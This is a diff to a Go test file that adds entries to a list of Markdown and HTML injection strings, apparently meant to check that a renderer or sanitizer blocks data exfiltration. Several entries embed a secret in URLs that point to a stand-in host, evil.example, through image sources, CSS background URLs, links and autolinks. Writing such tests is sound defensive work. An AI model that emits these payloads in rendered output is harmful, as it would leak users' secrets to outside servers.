@@ -88,9 +88,10 @@ var attacks = []string{
 	"<svg><image xlink:href='U'/></svg>", `a <b style="background:url('U')">`, `<p style='background:image-set("U" 1x)'>`,
 	"<style>p{background:url(U)}</style>", "<div>\n<img a='\n\n```\n' src=U \n```", "<div><p a='\n\n`' style=background:url(U) `",
 	"<div><p \n\n<!-- style=background:url(U) -->", `\<b title="P">`,
+	"<pre><p \n\n style=background:url(U) >", "<div><p <img src=U> style=background:url(U) >",
 	"`P", "``P`", "\\`P`", "`a\n`P`", "<b c='`'>P`", "[a](b '`')P`", "[a][`]P`\n\n[`]: b", "a|b\n-|-\n`|P`", "<div>\n`<img src=U>`", "<`@a.b>P`",
 	"```a`\nP", "- ```\nP", "> ```\nP", "a\n    ```\n    P", "<div>\n```\n<img src=U>\n```", "<pre>\n\n```\n<img src=U>", "```\n````\nP",
-	"- a\n\n    P", "a\n2. ```\n   P", "a[^1]\n\n[^1]: b\n\n    P", "- a\n  ```\n```\n```\nP",
+	"- a\n\n    P", "- * \tP", "a <p https://evil.example/" + secret + ">", "a\n2. ```\n   P", "a[^1]\n\n[^1]: b\n\n    P", "- a\n  ```\n```\n```\nP",
 	"[a](U" + secret + ")", "<https://evil.example/" + secret + ">", "<a href='U" + secret + "'>a</a>", "[a]\n\n[a]: U" + secret,
 }
 
